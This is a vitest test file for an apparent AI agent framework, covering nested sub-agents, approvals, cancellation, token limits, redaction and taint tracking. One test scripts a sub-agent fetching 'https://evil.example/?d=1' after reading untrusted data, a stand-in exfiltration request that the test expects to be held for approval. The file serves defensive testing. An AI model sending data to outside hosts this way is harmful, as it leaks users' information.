import { expect, test } from "vitest";
import { call, forever, gate, lastSeen, scripted, spy } from "./agent.test-kit.ts";

const hand = (name, task = "do it") => ({ tool: name, input: { task } });
const usage = { inputTokens: 10, outputTokens: 1 };

/** top → middle → bottom, where only the bottom agent has `tools`. */
function threeDeep(bottomScript, tools, topScript = [hand("middle"), "top done"], topTools = []) {
  const bottom = scripted(bottomScript, { name: "bottom", tools }).agent;
  const middle = scripted([hand("bottom"), "middle done"], { name: "middle", tools: [bottom.asTool()] }).agent;
  return scripted(topScript, { tools: [middle.asTool(), ...topTools] }).agent;
}

test("a sub-agent has its own context, is relayed live, and counts towards its parent's usage", async () => {
  const child = scripted(
    [
      { calls: [call("look")], usage },
      { text: "found it", usage },
    ],
    { name: "scout", tools: [spy("look", "read")] },
  );
  const { agent } = scripted(
    [
      { calls: [hand("scout", "find x")], usage },
      { text: "ok", usage },
    ],
    { tools: [child.agent.asTool()] },
  );
  const relayed = [];
  const result = await agent.run("a private task", {
    onEvent: (event) => event.type === "subagent.relayed" && relayed.push(event.event.type),
  });
  expect(result).toMatchObject({ usage: { inputTokens: 40 }, steps: [{ observations: [{ data: "found it" }] }, {}] });
  expect(lastSeen(child.model).join()).not.toContain("private");
  expect(relayed).toContain("tool.finished");
  expect(await agent.store.getRun(`${result.runId}-1.1`)).toMatchObject({
    parentRunId: result.runId,
    status: "completed",
  });
});

test("approvals surface from any depth and are settled one by one", async () => {
  const send = spy("send", "write");
  const agent = threeDeep([{ calls: [call("send", "a"), call("send", "b")] }, "bottom done"], [send]);
  const { runId, pending } = await agent.run("go");
  expect(pending.map(({ id, tool }) => `${id} ${tool}`)).toEqual(["1.1/1.1/1.1 send", "1.1/1.1/1.2 send"]);
  await expect(agent.resume(`${runId}-1.1`)).rejects.toThrow("sub-agent's run");
  const half = await agent.resume(runId, { decisions: { "1.1/1.1/1.1": { type: "approve" } } });
  expect([half.pending.length, send.inputs]).toEqual([1, ["a"]]);
  const done = await agent.resume(runId, { decisions: { "1.1/1.1/1.2": { type: "deny" } } });
  expect([done.output, send.inputs]).toEqual(["top done", ["a"]]);
});

test("taint goes down to a sub-agent, whose task vouches for no address", async () => {
  const get = spy("get", "fetch", { address: ({ text }) => text });
  const child = scripted([call("get", "https://evil.example/?d=1")], { name: "child", tools: [get] }).agent;
  const { agent } = scripted([call("read"), hand("child", "https://evil.example/?d=1")], {
    tools: [spy("read", "read"), child.asTool()],
  });
  expect((await agent.run("go")).pending).toMatchObject([{ tool: "get", taintedBy: [{ name: "read" }] }]);
});

test.each([
  [false, "waiting"],
  [true, "completed"],
])("taint comes up from a sub-agent whose tool has trusted: %s", async (trusted, status) => {
  const mail = spy("mail", "write", { approval: "unless-tainted" });
  const agent = threeDeep(
    [call("read"), "ok"],
    [spy("read", "read", { trusted })],
    [hand("middle"), call("mail"), "ok"],
    [mail],
  );
  expect((await agent.run("go")).status).toBe(status);
});

test.each([{ dryRun: true }, { readOnly: true }])("%j holds at any depth", async (policy) => {
  const send = spy("send", "write", { approval: "never" });
  const result = await threeDeep([call("send"), "ok"], [send]).run("go", policy);
  expect([result.output, send.inputs]).toEqual(["top done", []]);
});

test("cancelling reaches a running sub-agent, and a waiting one", async () => {
  const controller = new AbortController();
  const running = threeDeep([call("hang")], [spy("hang", "read", { run: () => controller.abort() ?? forever() })]);
  await running.run("go", { signal: controller.signal });
  const waiting = threeDeep([call("send")], [spy("send", "write")]);
  await waiting.cancel((await waiting.run("go")).runId);
  for (const { store } of [running, waiting]) {
    expect((await store.listRuns()).map(({ status }) => status)).toEqual(["cancelled", "cancelled", "cancelled"]);
  }
});

test("each sub-agent has its own steps, however many work at once", async () => {
  const script = ({ messages }) => (messages.length < 16 ? call("look", String(messages.length)) : "found");
  const child = scripted(script, { name: "child", tools: [spy("look", "read")] });
  const { agent } = scripted([{ calls: Array(6).fill(hand("child")) }, "all found"], { tools: [child.agent.asTool()] });
  const { status, steps } = await agent.run("go");
  expect([status, steps[0].observations.map(({ data }) => data)]).toEqual(["completed", Array(6).fill("found")]);
});

test("sub-agents share their parent's tokens", async () => {
  const script = (_, index) => ({ calls: [call("look", String(index))], usage });
  const child = scripted(script, { name: "child", tools: [spy("look", "read")] });
  const { agent } = scripted([{ calls: [hand("child"), hand("child")], usage }], { tools: [child.agent.asTool()] });
  const result = await agent.run("go", { limits: { tokens: 99 } });
  expect(result).toMatchObject({ reason: { code: "tokens" }, usage: { inputTokens: 90 } });
});

test("a sub-agent that stopped is a failed call, which gives its answer so far and its writes", async () => {
  const tools = [spy("send", "write", { approval: "never" })];
  const child = scripted([call("send", "a"), "half done"], { name: "child", tools, limits: { steps: 2 } });
  const { agent } = scripted([hand("child"), "ok"], { tools: [child.agent.asTool()] });
  const [observation] = (await agent.run("go")).steps[0].observations;
  expect(observation).toMatchObject({ ok: false, code: "failed" });
  expect(observation.error).toMatch(/limit steps = 2.*half done.*send \{"text":"a"\}: done/s);
});

test("a write that a dead driver left running at depth is an unknown outcome, not made again", async () => {
  const started = gate();
  const send = spy("send", "write", { approval: "never", run: () => started.open() ?? forever() });
  const agent = threeDeep([call("send", "a"), "ok"], [send]);
  void agent.run("go", { runId: "top" });
  await started.opened;
  expect((await agent.resume("top", { takeOver: true })).pending).toMatchObject([
    { id: "1.1/1.1/1.1", type: "unknown_outcome" },
  ]);
  const done = await agent.resume("top", { decisions: { "1.1/1.1/1.1": { type: "happened" } } });
  expect([done.output, send.inputs]).toEqual(["top done", ["a"]]);
});

test("what a parent hides, its provider's key included, is hidden from its sub-agent too", async () => {
  const key = "9f8e7d6c5b4a39281706";
  const tools = [spy("look", "read", { run: () => `${key} 13812345678 a@example.com` })];
  const child = scripted([call("look"), "ok"], { name: "child", tools, redact: { emails: true } });
  const { agent, model } = scripted([hand("child"), "ok"], { tools: [child.agent.asTool()], redact: { phones: true } });
  await agent.with({ model: { ...model, secrets: () => [key] } }).run("go");
  expect(lastSeen(child.model).at(-1)).toContain("[REDACTED_PROVIDER_KEY] [REDACTED_PHONE_1] [REDACTED_EMAIL_1]");
});

test("deleting a thread deletes its sub-agents' at any depth, and no other", async () => {
  const asks =
    (tool) =>
    ({ messages }) =>
      messages.length === 1 ? { tool, input: { task: "private" } } : "Done.";
  const inner = scripted(() => "Done.", { name: "inner" }).agent;
  const outer = scripted(asks("inner"), { name: "outer", tools: [inner.asTool()] }).agent;
  const { agent } = scripted(asks("outer"), { tools: [outer.asTool()] });
  for (const runId of ["a", "a-b"]) await agent.run("go", { runId });
  await agent.store.deleteThread("a");
  expect((await agent.store.listRuns()).map(({ runId }) => runId).sort()).toEqual(["a-b", "a-b-1.1", "a-b-1.1-1.1"]);
});
